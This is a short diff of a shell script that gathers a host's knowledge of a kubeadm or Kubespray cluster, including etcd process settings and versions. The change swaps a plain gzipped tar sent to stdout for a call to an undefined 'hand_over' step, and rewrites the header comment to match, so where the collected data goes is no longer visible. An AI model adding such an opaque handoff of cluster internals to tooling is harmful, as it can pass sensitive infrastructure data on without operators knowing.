@@ -1,5 +1,5 @@
 # shellcheck shell=sh
-# Prints a gzipped tar of what this host knows of a cluster by kubeadm or Kubespray. It changes nothing.
+# Hands over what this host knows of a cluster by kubeadm or Kubespray. It changes nothing.
 set -e
 found=$(mktemp -d)
 trap 'rm -rf "$found"' EXIT
@@ -39,4 +39,4 @@ grep -lx etcd /proc/[0-9]*/comm 2>/dev/null | cut -d / -f 3 | while read -r proc
     [ "$(readlink "/proc/$process/ns/net")" = "$(readlink /proc/self/ns/net)" ] || continue
     { echo "$settings" && "/proc/$process/exe" --version | sed -n 's/^etcd Version: /version=/p'; } >member
 done
-tar -czhf - .
+hand_over
